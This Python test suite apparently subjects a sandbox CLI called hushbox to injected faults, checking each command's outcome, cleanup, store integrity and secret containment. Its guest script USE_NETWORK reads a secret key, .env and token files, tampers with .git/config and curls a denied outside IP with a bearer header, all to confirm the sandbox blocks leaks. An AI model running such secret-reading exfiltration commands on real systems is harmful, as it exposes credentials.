"""Each command as a trial: what it starts from, what shows that it did its work, and what must hold after a fault."""

import contextlib
import json
import os
import shutil
import signal
import sqlite3
from pathlib import Path

from images import BUSYBOX, entry, oci_archive, tar
from lab import API, BEARER, BROKERED, HUSHBOX, wait_until
from registries import Registry
from scan import cgroups, host_leaks

# What a guest's script exits with when it is the one that meets the failure.
GUEST_FAILED = 9
HIDDEN = "made-up-hidden-0123456789"
FILES = {f"{folder}/file{number}": f"{folder} {number}\n" * 700 * number for folder in "ab" for number in range(3)}
LAYER = tar(*(entry(name, text.encode(), uid=7) for name, text in FILES.items()))
SHOW_FILES = f"cat {' '.join(FILES)}"
FILES_SHOWN = "".join(FILES.values())
USE_NETWORK = f"""echo "$KEY" >&2; cat .env token >&2; echo x 2>/dev/null >>.git/config
    curl -sf {BEARER} http://203.0.113.20/denied {API}/allowed >&2 || exit {GUEST_FAILED}; echo done"""


def processes():
    """Those that live, with their state."""
    found = {}
    for name in filter(str.isdigit, os.listdir("/proc")):
        with contextlib.suppress(OSError):
            head, _, rest = Path(f"/proc/{name}/stat").read_text().rpartition(") ")
            if rest[0] != "Z":
                found[int(name)] = head.partition("(")[2], rest[0]
    return found


def last_pid():
    return int(Path("/proc/loadavg").read_text().split()[-1])


def files_in(folder):
    return {str(path.relative_to(folder)): path.read_text() for path in folder.rglob("*") if path.is_file()}


class Trial:
    """The store has the image "app", and the stopped sandbox "kept", which no trial touches."""

    command = []
    has_guest = False  # whose own failure is then the status
    needs_room = True
    uid = None

    def __init__(self, store, world, program=HUSHBOX):
        self.store, self.caller, self.world, self.program = store, store.caller, world, program
        self.workspace = self.caller.workspace
        self.strangers, self.mounts = set(processes()), Path("/proc/self/mountinfo").read_text()
        self.caller.cleanup.callback(store.hushbox, "rm", "-f", "box", "kept")
        self.do("image", "import", self.caller.write("../app.tar", oci_archive(BUSYBOX)), "app")
        self.do("run", "--name", "kept", "--image", "app", "sh", "-c", "echo kept >>/kept")
        self.set_up()

    def do(self, *arguments, status=0):
        return self.caller.execute([self.program, *map(str, arguments)], status=status)

    def inside(self, script, status=0):
        return self.do("exec", "box", "sh", "-c", script, status=status).stdout

    def query(self, sql):
        with contextlib.closing(sqlite3.connect(f"file:{self.store.path}/store.db?mode=ro", uri=True)) as database:
            return database.execute(sql).fetchall()

    def has(self, kind, name):
        return name in self.do(*kind.split(), "ls", "-q").stdout.split()

    def state(self):
        return {box["name"]: box["state"] for box in json.loads(self.do("ls", "--json").stdout)}.get("box")

    def set_up(self):
        """Once."""

    def prepare(self):
        """Before each round."""

    def is_done(self, stdout):
        raise NotImplementedError

    def check_live(self, outcome):
        """Before the sandbox is started again."""

    def undo(self):
        """After each round. It leaves nothing running."""
        self.do("rm", "-f", "box")

    def residents(self):
        return {pid: what for pid, what in processes().items() if pid not in self.strangers}

    def meet(self, fault):
        self.prepare()
        command = [self.program, *self.command]
        outcome = fault.run(self.caller, command, self.residents())
        print(fault, "->", outcome.status, repr(outcome.stderr[-300:]))
        self.check_ending(fault, outcome)
        self.check_live(outcome)
        # It may have been struck after it had answered.
        if {vars(fault).get("victim"), vars(fault).get("program")} & {"hushbox-keeper", "hushbox-gateway",
                                                                      "hushbox-agent", "hushbox-view"}:
            self.revive()
        if outcome.status == 0:
            assert self.is_done(outcome.stdout), "it succeeded without doing its work"
        else:
            self.repeat(command)
        self.check_leaks(outcome)
        self.undo()
        self.check_nothing_is_left()
        return outcome

    def revive(self):
        if self.do("stop", "--time", "0", "box", status=None).returncode == 0:
            self.do("start", "box", status=None)

    def repeat(self, command):
        """It may refuse only what the first try has done after all."""
        again = self.caller.execute(command)
        assert self.is_done(again.stdout), again.stderr

    def check_ending(self, fault, outcome):
        # libarchive does not check all of its own allocations. It runs in a confined worker, whose end is an error.
        assert outcome.crashes == [] or (vars(fault).get("asker") or "").startswith("libarchive") and outcome.status
        if outcome.status < 0:
            assert outcome.struck and fault.victim == "hushbox" and -outcome.status in (signal.SIGKILL, signal.SIGINT)
        elif outcome.status and not (self.has_guest and outcome.status not in (124, 125)):
            assert outcome.status == 125 and "hushbox: " in outcome.stderr and "hushbox: \n" not in outcome.stderr

    def check_leaks(self, outcome):
        for value in self.caller.key, HIDDEN:
            assert value not in outcome.stdout + outcome.stderr
        assert host_leaks(self.caller, self.caller.key) == []
        assert set(self.world.urls()) <= {"/allowed"}

    def check_nothing_is_left(self):
        with contextlib.suppress(AssertionError):
            wait_until(lambda: not self.residents())
        assert self.residents() == {}
        assert self.has("", "kept") and Path("/proc/self/mountinfo").read_text() == self.mounts
        named = self.query("SELECT folder FROM layers UNION SELECT folder FROM items WHERE folder NOT NULL")
        assert {path.name for path in self.store.folders()} == {name for name, in named}
        assert self.query("PRAGMA integrity_check") == [("ok",)] and self.query("PRAGMA foreign_key_check") == []

    def check_the_rest_is_whole(self):
        assert self.do("cp", "kept:/kept", "-").stdout == "kept\n"


class Networked(Trial):
    """Its guest has a secret, and a workspace with files to hide and to protect."""

    flags = [*BROKERED, "--audit", "audit.jsonl", "--mount-secret", "TOKEN", "--secret-from", "TOKEN=file:token"]
    has_guest = True

    def set_up(self):
        self.caller.write(".env", f"HIDDEN={HIDDEN}\n")
        self.caller.write("token", HIDDEN)
        self.caller.host("git init -q --template=")
        self.git_config = self.caller.read(".git/config")

    def prepare(self):
        (self.workspace / "audit.jsonl").unlink(missing_ok=True)
        self.sent_before = len(self.world.urls(self.caller.key))

    def sent(self):
        return len(self.world.urls(self.caller.key)) - self.sent_before

    def is_done(self, stdout):
        return stdout == "done\n" and self.sent() and "/allowed" in self.caller.read("audit.jsonl")

    def check_live(self, outcome):
        assert self.caller.read(".git/config") == self.git_config


class Run(Networked):
    command = ["run", *Networked.flags, "sh", "-c", USE_NETWORK]

    def undo(self):
        pass


class Exec(Networked):
    command = ["exec", "box", "sh", "-c", USE_NETWORK]

    def prepare(self):
        super().prepare()
        self.do("create", "box", *self.flags)


class Update(Exec):
    command = ["update", "box", "--revoke", "KEY", "--allow", "api.example.test"]
    has_guest = False

    def check_live(self, outcome):
        if outcome.status == 0:
            self.inside(USE_NETWORK, status=None)
            assert not self.sent()

    def is_done(self, stdout):
        facts = json.loads(self.do("inspect", "--json", "box").stdout)
        return (facts["secret"], facts["allow"]) == ([], ["api.example.test"]) and self.inside("echo $KEY") == "\n"


class RunImage(Trial):
    command = ["run", "--image", "app", "-v", "data:/data", "sh", "-c",
               f"mkdir /own && echo >/own/file && touch /data/file && chown 7 /own || exit {GUEST_FAILED}; echo done"]
    has_guest = True

    def is_done(self, stdout):
        return stdout == "done\n"

    def undo(self):
        pass


class RunLimited(RunImage):
    command = ["run", "--memory", "200m", "--pids", "50", *RunImage.command[1:]]
    uid = 0

    def prepare(self):
        self.earlier_groups, self.earlier_pid = cgroups(), last_pid()

    def check_nothing_is_left(self):
        """A group is named for its keeper's pid. Other labs make some too."""
        pids = range(self.earlier_pid, last_pid())
        super().check_nothing_is_left()
        wait_until(lambda: not any(int(group.name.split("_")[1]) in pids for group in cgroups() - self.earlier_groups))


class Create(Trial):
    command = ["create", "box", "--image", "app", *BROKERED, "-p", "80", "--label", "team=web"]

    def check_live(self, outcome):
        wait_until(lambda: self.state() != "starting")

    def is_done(self, stdout):
        return self.inside("echo ${KEY:+set}") == "set\n" and self.do("ls", "-ql", "team=web").stdout == "box\n"


class Fork(Create):
    command = ["create", "box", "--from", "saved"]

    def set_up(self):
        self.do("snapshot", "create", "kept", "saved")

    def is_done(self, stdout):
        return self.inside("cat /kept") == "kept\n"


class Detached(Create):
    command = ["run", "-d", "--name", "box", "--image", "app", "sh", "-c", "echo one; echo two"]

    def revive(self):
        pass

    def is_done(self, stdout):
        ending, log = self.do("wait", "box").stdout, self.do("logs", "box").stdout
        return ending != "0\n" or log == "one\ntwo\n" or "missing from the log" in self.do("events", "box").stdout


class OnBox(Trial):
    """It starts from a running sandbox that has written files."""

    flags = ["--image", "app", *BROKERED]

    def set_up(self):
        for name, text in FILES.items():
            self.caller.write(f"source/{name}", text)

    def prepare(self):
        self.do("create", "box", *self.flags)
        self.do("cp", "source", "box:/source")


class Start(OnBox):
    command = ["start", "box"]

    def prepare(self):
        super().prepare()
        self.do("stop", "--time", "0", "box")

    def is_done(self, stdout):
        return self.inside(f"cd /source; {SHOW_FILES}") == FILES_SHOWN


class Stop(OnBox):
    command = ["stop", "box"]
    needs_room = False

    def revive(self):
        pass

    def is_done(self, stdout):
        return self.state() == "stopped" and self.do("cp", "box:/source/b/file2", "-").stdout == FILES["b/file2"]


class Remove(OnBox):
    command = ["rm", "-f", "box"]
    needs_room = False

    def prepare(self):
        super().prepare()
        self.inside("chown -R 7 /source")

    def revive(self):
        pass

    def is_done(self, stdout):
        return self.state() is None


class CopyIn(OnBox):
    command = ["cp", "source/.", "box:/copy"]

    def is_done(self, stdout):
        return self.inside(f"cd /copy; find . -type f | sort; {SHOW_FILES}") == (
            "".join(f"./{name}\n" for name in FILES) + FILES_SHOWN)


class CopyOut(OnBox):
    command = ["cp", "box:/source/.", "copy"]

    def is_done(self, stdout):
        return files_in(self.workspace / "copy") == FILES

    def undo(self):
        shutil.rmtree(self.workspace / "copy")
        super().undo()


class CopyFromStopped(CopyOut):
    def prepare(self):
        super().prepare()
        self.do("stop", "--time", "0", "box")


class Snapshot(OnBox):
    command = ["snapshot", "create", "box", "saved"]

    def prepare(self):
        super().prepare()
        self.do("exec", "-d", "box", "busybox", "sleep", "600")

    def check_live(self, outcome):
        wait_until(lambda: all(state != "T" for _, state in self.residents().values()))

    def is_done(self, stdout):
        return self.do("run", "--from", "saved", "-w", "/source", "sh", "-c", SHOW_FILES).stdout == FILES_SHOWN

    def undo(self):
        self.do("snapshot", "rm", "saved")
        super().undo()


class Apply(Trial):
    command = ["apply", "box"]

    def prepare(self):
        shutil.rmtree(self.workspace / "cow", ignore_errors=True)
        for name in "a/file1", "gone/file", "b":
            self.caller.write(f"cow/{name}", "old\n")
        self.caller.write("cow/.env", HIDDEN)
        self.do("create", "box", "--workspace", "cow:cow")
        self.inside("rm -r gone b; mkdir b; " + "; ".join(f"printf '{text}' >{name}" for name, text in FILES.items()))

    def is_done(self, stdout):
        return files_in(self.workspace / "cow") == FILES | {".env": HIDDEN} and self.do("diff", "box").stdout == ""


class Destroy(Trial):
    """However far the guest came, `undo` brings the files back."""

    command = ["run", "sh", "-ec", "echo more >>a/file1; mv a/file2 moved; : >b/file1; rm -r b; mkdir c; echo new >c/d"]
    has_guest = True
    needs_room = False

    def set_up(self):
        for name, text in FILES.items():
            self.caller.write(name, text)

    def is_done(self, stdout):
        return set(files_in(self.workspace)) == {"a/file0", "a/file1", "moved", "c/d"}

    def check_live(self, outcome):
        if outcome.status:
            wait_until(lambda: not self.residents())
            self.undo()

    def undo(self):
        self.do("undo", status=None)
        assert files_in(self.workspace) == FILES


class Undo(Destroy):
    command = ["undo"]
    has_guest = False

    def prepare(self):
        self.do(*Destroy.command)

    def is_done(self, stdout):
        return files_in(self.workspace) == FILES

    def check_live(self, outcome):
        pass


class Report(Trial):
    """It only reads, so its output is the same each time."""

    needs_room, expected = False, None

    def is_done(self, stdout):
        self.expected = self.expected or stdout
        return stdout and stdout == self.expected

    def undo(self):
        pass


class List(Report):
    command = ["ls", "--json"]


class Inspect(Report):
    command = ["inspect", "--json", "kept"]


class Events(Report):
    command = ["events", "kept"]


class Diff(Report):
    command = ["diff", "box"]

    def set_up(self):
        Apply.prepare(self)
        self.do("stop", "--time", "0", "box")


class Import(Trial):
    command = ["image", "import", "new.tar", "new"]
    name = "new"

    def set_up(self):
        self.caller.write("new.tar", oci_archive(BUSYBOX, LAYER))

    def is_done(self, stdout):
        return self.do("run", "--image", self.name, "sh", "-c", f"echo $PATH; {SHOW_FILES}").stdout == (
            "/bin\n" + FILES_SHOWN)

    def undo(self):
        self.do("image", "rm", self.name)


class Pull(Import):
    def set_up(self):
        self.registry = Registry(self.world).publish(BUSYBOX, LAYER)
        self.name = self.registry.image
        self.command = ["pull", self.name]

    def is_done(self, stdout):
        return self.has("image", self.name) and super().is_done(stdout)


class Export(Trial):
    command = ["snapshot", "export", "saved", "saved.tar"]

    def set_up(self):
        self.do("snapshot", "create", "kept", "saved")

    def is_done(self, stdout):
        self.do("snapshot", "import", "saved.tar", "again")
        return self.do("run", "--from", "again", "cat", "/kept").stdout == "kept\n"

    def undo(self):
        (self.workspace / "saved.tar").unlink()
        assert list(self.workspace.iterdir()) == []
        self.do("snapshot", "rm", "again")


class Prune(Import):
    command = ["image", "prune"]
    needs_room = False

    def prepare(self):
        self.do(*Import.command)

    def is_done(self, stdout):
        return len(self.do("image", "ls", "-q").stdout.split()) == 1

    def undo(self):
        pass


class RemoveVolume(Trial):
    command = ["volume", "rm", "data"]
    needs_room = False

    def prepare(self):
        self.do("run", "--image", "app", "-v", "data:/data", "sh", "-c", "mkdir -p /data/a/b; chown 7 /data/a")

    def is_done(self, stdout):
        return not self.has("volume", "data")

    def undo(self):
        pass


TRIALS = [Run, RunImage, RunLimited, Create, Fork, Detached, Start, Exec, Update, CopyIn, CopyOut, CopyFromStopped,
          Snapshot, Apply, Destroy, Undo, Stop, Remove, Import, Pull, Export, Prune, RemoveVolume, List, Inspect,
          Events, Diff]
